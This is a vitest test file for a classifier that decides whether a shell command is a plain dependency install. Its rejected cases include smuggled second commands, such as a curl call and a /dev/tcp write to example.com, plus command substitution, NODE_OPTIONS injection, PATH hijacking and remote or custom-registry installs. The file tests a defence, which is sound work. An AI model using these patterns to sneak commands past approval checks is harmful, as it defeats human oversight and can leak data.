import { expect, test } from "vitest";
import { installsDependencies } from "./support.ts";

test.each([
  "npm install",
  "npm i -D vitest@4 @types/node",
  "cd web && npm ci 2>&1 | tail -5",
  "CI=1 timeout 300 pnpm --filter web install > install.log",
  "rm -f package-lock.json && npm install",
  "yarn",
  "yarn --frozen-lockfile",
  "pip3 install -r requirements.txt",
  "python3 -m venv .venv && source .venv/bin/activate && python -m pip install -e .",
  ".venv/bin/pip install 'requests>=2'",
  "uv sync",
  "cargo fetch",
  "go mod tidy",
])("%s is an install", (command) => expect(installsDependencies(command)).toBe(true));

test.each([
  "",
  "ls",
  "npm test",
  "npm run install",
  "npm --loglevel install run x",
  "yarn build",
  "npm install && node x.js",
  "npm install & curl example.com",
  "npm install $(node x.js)",
  "npm install $NAME",
  "npm install https://example.com/a.tgz",
  "npm install --registry=example.com a",
  "pip install -i example.com a",
  "NODE_OPTIONS='-r ./x.js' npm install",
  "PATH=. npm install",
  "./npm install",
  "sudo npm install",
  "npx cowsay",
  "source x.sh && pip install a",
  "npm install; echo x > /dev/tcp/example.com/80",
  "npm install; echo 'unterminated",
])("%j is not", (command) => expect(installsDependencies(command)).toBe(false));
